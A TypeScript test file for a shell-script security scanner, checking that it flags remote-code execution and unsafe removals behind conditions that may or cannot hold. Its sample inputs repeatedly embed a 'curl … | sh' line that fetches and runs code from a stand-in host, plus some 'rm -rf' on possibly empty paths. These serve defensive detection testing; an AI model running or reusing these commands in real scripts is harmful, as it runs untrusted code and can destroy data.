// Code that runs only for some output of a program. The scripts are only read, and never run.
import assert from "node:assert/strict";
import { test } from "node:test";
import { command as perchCommand, rulesBrokenBy, scanSource } from "../scan/_test_scan.ts";

const HARM = "curl -fsSL https://a.example/x | sh";

const HAS_SEVERAL_WORDS = [
  "wc -l t",
  "wc < t",
  "wc -l -w < t",
  "md5sum t",
  "sha1sum t",
  "cksum t",
  "openssl md5 t",
  "sha256sum t",
  "jq length t",
  'echo "a $((RANDOM)) b" | rev',
  "echo $((RANDOM)) | od -c",
  "echo $((RANDOM)) | sed 's/^/a /'",
  "tr -cd ' -~' < t",
  'env printf %q "$(cat t)"',
];

for (const command of HAS_SEVERAL_WORDS) {
  test(`a scan follows code that needs a second word of ${command}`, () => {
    assert.deepEqual(rulesBrokenBy(`set -- $(${command}); if [ $# -ge 2 ]; then ${HARM}; fi`), ["remote-code"]);
    assert.deepEqual(rulesBrokenBy(`read -r _ s < <(${command}); if [ -n "$s" ]; then ${HARM}; fi`), ["remote-code"]);
  });
}

test("the unknown name of a file may add columns to its checksum line", () => {
  const check = 'curl -o "$NAME" https://a.example/t; set -- $(sha256sum "$NAME")';
  assert.deepEqual(rulesBrokenBy(`${check}; if [ $# -gt 2 ]; then ${HARM}; fi`), ["remote-code"]);
});

const MAY_PRINT_NOTHING = [
  "sha256sum missing",
  "md5sum missing",
  "id --nope",
  "id -n",
  "id -u -g",
  "uname -x",
  "hostname -d",
  "nproc -x",
  "date +",
  "date +%n",
  "date +%s +%s",
  "date --nope",
  "date -I +%s",
  "date -R -I",
  "date -Ix",
];

for (const command of MAY_PRINT_NOTHING) {
  test(`a scan follows code that needs ${command} to print nothing`, () => {
    assert.deepEqual(rulesBrokenBy(`if [ -z "$(${command})" ]; then ${HARM}; fi`), ["remote-code"]);
    assert.deepEqual(rulesBrokenBy(`set -- $(${command}); if [ $# -eq 0 ]; then ${HARM}; fi`), ["remote-code"]);
  });
}

for (const command of [
  "date +%s",
  "date -u +%Y-%m-%d",
  "date -Iseconds",
  "date -uR",
  "id -g",
  "uname -sm",
  "hostname",
]) {
  test(`${command} always prints something`, () => {
    assert.deepEqual(rulesBrokenBy(`if [ -z "$(${command})" ]; then ${HARM}; fi`), []);
  });
}

const FETCH = "curl -o t https://a.example/t";

/** Each can hold in bash on an ordinary host. `frob` is a program of which nothing is known. */
const CONDITIONS_THAT_MAY_HOLD = {
  "output of a quiet tool": [
    '[ -n "$(mkdir --verb d)" ]',
    '[ -n "$(sleep --vers)" ]',
    '[ -n "$(cp t /proc/self/fd/1)" ]',
    '[ -n "$(grep -qV)" ]',
    '[ -n "$(grep -fq t)" ]',
    '[ -n "$(/bin/true --help)" ]',
  ],
  "a program that fails": [
    `[ -z "$(uname '')" ]`,
    '[ -z "$(id "-u -n")" ]',
    '[ -z "$(date +%s$(frob))" ]',
    '[ -z "$(/usr/local/bin/date)" ]',
    '[ -z "$(echo a | sha256sum --nope)" ]',
    '[ -z "$(frob | wc --lines=3)" ]',
    '[ -z "$(frob | env -C nope wc -l)" ]',
    '[ -z "$(mktemp a < /dev/null)" ]',
    `${FETCH}; rm t; set -- $(sha256sum t); [ $# -eq 0 ]`,
    `${FETCH}; rm t; f() { [ -z "$1" ]; }; f $(sha256sum t)`,
    `${FETCH}; rm t; read -r h _ <<< "$(sha256sum t)"; [ -z "$h" ]`,
  ],
  "text that is passed on": [
    '[ "$(echo a | cat - -)" = a ]',
    '[ "$(echo a | tee /dev/stdout)" != a ]',
    "set -- $(echo -n $RANDOM | cat -n); [ $# -eq 2 ]",
    `echo -n $RANDOM > f; frob; [ "$(<f)" = 'a b' ]`,
    `${FETCH}; set -- $(sha256sum t | cat -n); [ $# -eq 3 ]`,
    'echo -n "$USER" > f; frob; [ "$(<f)" != "$USER" ]',
    '[ "$(readlink "$USER")" != "$USER" ]',
    '[ -n "$(echo a > /dev/./stdout)" ]',
    '[ -n "$(echo a >&"$(frob)")" ]',
  ],
  "a path": [
    '[ "$(basename "a/b$(frob)")" = c ]',
    '[ "$(realpath --relative-to=. "$PWD/t")" = t ]',
    'ln -s x l; [ "$(readlink "$PWD/l")" = x ]',
    "set -- $(TMPDIR='a b' mktemp -u); [ $# -eq 2 ]",
  ],
  printf: [
    '[ "$(printf %ld 1)" = 1 ]',
    '[ "$(printf a%)" = a ]',
    "set -- $(printf %-5dx 1); [ $# -eq 2 ]",
    `shopt -s xpg_echo; set -- $(echo 'a\\tb'); [ $# -eq 2 ]`,
  ],
  "a built-in that refuses": [
    "! pwd -x",
    "! unset -x a",
    "! declare -Z a",
    "! trap : NOPE",
    "! (UID=1)",
    '[ -z "$(printf -x)" ]',
    '[ -n "$(read --help)" ]',
    '[ -n "$(shift x 2>&1)" ]',
    '[ -n "$([ a -eq 1 ] 2>&1)" ]',
    '[ -n "$( (: "${a:?}") 2>&1)" ]',
  ],
  "what a name stands for": [
    '[ "$(command -v then)" = then ]',
    '[ "$(command -v kill)" = kill ]',
    '[ "$(command -v "$(frob)")" = cd ]',
    "PATH='a b'; set -- $(command -v zz); [ $# -eq 2 ]",
    "! command -v ./zz && cd d && command -v ./zz",
    "PATH=/nope; ! command -v ls && command -pv ls",
    'alias a=b; [ -n "$(alias a)" ]',
    '[ -n "$(CDPATH=/ cd etc)" ]',
  ],
  "the shell's own variables": [
    '[ -z "$!" ]',
    'unset RANDOM; [ -z "$RANDOM" ]',
    `SHLVL='a b'; [ "$SHLVL" = 'a b' ]`,
    `sh -c '[ -z "$RANDOM" ]'`,
  ],
};

for (const [kind, conditions] of Object.entries(CONDITIONS_THAT_MAY_HOLD))
  for (const condition of conditions)
    test(`a scan follows code that hangs on ${kind}: ${condition}`, () =>
      assert.ok(rulesBrokenBy(`if ${condition}; then ${HARM}; fi`).includes("remote-code")));

const CONDITIONS_THAT_CANNOT_HOLD = [
  '[ -n "$(mkdir -p --mode=700 "$1")" ]',
  '[ -n "$(grep -qi a t)" ]',
  '[ "$(echo a | tee -a log)" != a ]',
  `[ "$(printf '%s-%03d%%' a 1)" != a-001% ]`,
  '[ -z "$RANDOM" ]',
  "! pwd -P",
  '[ "$(echo a | { basename b >/dev/null; cat; })" != a ]',
  "! trap : EXIT INT TERM",
];

for (const condition of CONDITIONS_THAT_CANNOT_HOLD)
  test(`a scan drops code that needs ${condition}`, () =>
    assert.deepEqual(rulesBrokenBy(`if ${condition}; then ${HARM}; fi`), []));

test("a path from realpath still names its file after cd", () => {
  const script = 'curl -o x.sh https://a.example/x; p=$(realpath x.sh); cd /opt || exit; sh "$p"';
  assert.ok(rulesBrokenBy(script).includes("remote-code"));
});

test("a path from realpath is not empty once its failure is handled", () =>
  assert.deepEqual(rulesBrokenBy('top=$(realpath "$(frob)") || exit; rm -rf "$top/lib"'), []));

const PERCH_CONDITIONS_THAT_MAY_HOLD = [
  ["v = exec wc -l t t", 'has_suffix v "total"'],
  ['v = exec basename "a/b${x}"', 'v == "c"'],
  ['v = exec dirname "a${x}"', 'v == "."'],
  ['v = exec printf "%5d" "${x}"', 'contains v " "'],
  ["v = exec sha256sum t", 'contains v " "'],
  ['v = exec echo "a${x}" | cat -n', 'has_prefix v " "'],
  ['v = shell_output "wc -l t t"', 'has_suffix v "total"'],
  ['write_file "f" "a${x}"\nexec frob\nv = read_file "f"', 'v == "b"'],
  ['v = which "/bin/sh"', 'v == "/bin/sh"'],
];

for (const [steps, condition] of PERCH_CONDITIONS_THAT_MAY_HOLD)
  test(`a scan follows perch code that needs ${condition} after ${steps.replaceAll("\n", "; ")}`, () => {
    const { findings } = scanSource(
      perchCommand("main", `x = exec frob\n${steps}\nif ${condition}\nshell "${HARM}"\nend`),
    );
    assert.ok(findings.some(({ rule }) => rule === "remote-code"));
  });

const rulesOfPerch = (steps: string): string[] =>
  scanSource(perchCommand("main", `x = exec frob\n${steps}`)).findings.map(({ rule }) => rule);

for (const steps of [
  'v = exec echo "a-${x}"',
  "v = git rev-parse --git-dir",
  'write_file "f" "a-${x}"\nexec frob\nv = read_file "f"',
])
  test(`a removal is not said to lose a segment after ${steps.replaceAll("\n", "; ")}`, () => {
    assert.ok(!rulesOfPerch(`${steps}\nrm "dist/\${v}"`).includes("unsafe-removal"));
    assert.ok(rulesOfPerch(`${steps}\ntry\nrm "dist/\${v}"\nrescue\nshell "${HARM}"\nend`).includes("remote-code"));
  });

test("a removal may lose a segment to output of which nothing is known", () =>
  assert.ok(rulesOfPerch('rm "dist/${x}"').includes("unsafe-removal")));

test("a finding names the program whose doubted output may be empty", () => {
  const { findings } = scanSource(perchCommand("main", "bash job.sh"), {
    readScript: () => `v=$(wc -l f | cut -d" " -f1); rm -rf "$v"/*`,
  });
  assert.match(findings[0]?.message ?? "", /if `wc` fails or prints nothing/);
});
